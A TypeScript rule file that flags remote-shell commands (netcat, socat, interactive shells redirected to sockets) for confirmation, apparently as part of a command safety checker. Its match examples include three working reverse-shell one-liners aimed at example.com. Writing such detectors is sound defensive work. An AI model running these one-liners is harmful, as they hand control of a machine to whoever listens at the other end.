import { isSocket } from "../../base/paths.ts";
import { family } from "../../model/program.ts";
import { rule } from "../../model/rule.ts";
import { command } from "../../syntax/command.ts";

export const remoteShellRules = family("nc ncat netcat socat sh bash zsh", () => [
  rule({
    id: "code.remote-shell",
    on: [command("nc|ncat|netcat", "e|exec|c|sh-exec="), command("socat|sh|bash|zsh")],
    when({ flags, operands, invocation: { program: name, redirects } }) {
      if (name.endsWith("sh")) return flags.has("i") && redirects.some(({ target }) => isSocket(target.text));
      const commands =
        name === "socat" ? operands.filter(({ text }) => /^(?:exec|system):/i.test(text)) : flags.values("exec");
      return commands.some(({ text }) => /\b(?:ba|z|da)?sh\b|cmd\.exe/.test(text));
    },
    verdict: "ask",
    reason: "Gives whoever is at the other end a shell here.",
    matches: [
      "nc -e /bin/sh example.com 4444",
      "bash -i >& /dev/tcp/example.com/4444 0>&1",
      "socat tcp:example.com:1 exec:bash,pty",
    ],
    ignores: [
      "nc -zv example.com 443",
      "bash -c 'echo > /dev/tcp/example.com/443'",
      "socat tcp-listen:80,fork tcp:db:80",
    ],
  }),
]);
